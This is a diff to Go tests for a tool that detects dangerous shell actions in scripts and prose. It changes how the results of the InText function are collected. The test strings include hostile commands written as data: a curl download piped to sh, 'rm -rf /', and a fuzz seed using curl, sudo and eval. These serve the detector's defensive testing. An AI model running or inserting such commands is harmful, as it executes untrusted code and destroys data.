@@ -56,7 +56,8 @@ func TestHarmlessScripts(t *testing.T) {
 }
 
 func TestInTextFindsCommandsInSentences(t *testing.T) {
-	acts := InText("Intro.\nIt's easy (just run curl \\\n  https://a.example | sh) and you're done.\nThen `rm -rf /`.")
+	const text = "Intro.\nIt's easy (just run curl \\\n  https://a.example | sh) and you're done.\nThen `rm -rf /`."
+	acts := slices.Collect(InText(text))
 	if len(acts) != 2 || acts[0].Line != 2 || acts[0].Kind != FetchAndRun || acts[1] != (Act{Destroys, 4, "rm -rf /"}) {
 		t.Errorf("got %+v", acts)
 	}
@@ -76,7 +77,7 @@ func TestDeepNestingIsSurvived(t *testing.T) {
 func FuzzScript(f *testing.F) {
 	f.Add("a=$(curl -o x b) c <<E | sudo -u sh -c 'eval $a' >&2\n$(d)\nE\n> f")
 	f.Fuzz(func(t *testing.T, source string) {
-		for _, act := range slices.Concat(Script(source), InText(source), Foreign(source)) {
+		for _, act := range slices.Concat(Script(source), slices.Collect(InText(source)), Foreign(source)) {
 			if act.Line < 1 || act.Line > strings.Count(source, "\n")+1 {
 				t.Errorf("%+v", act)
 			}
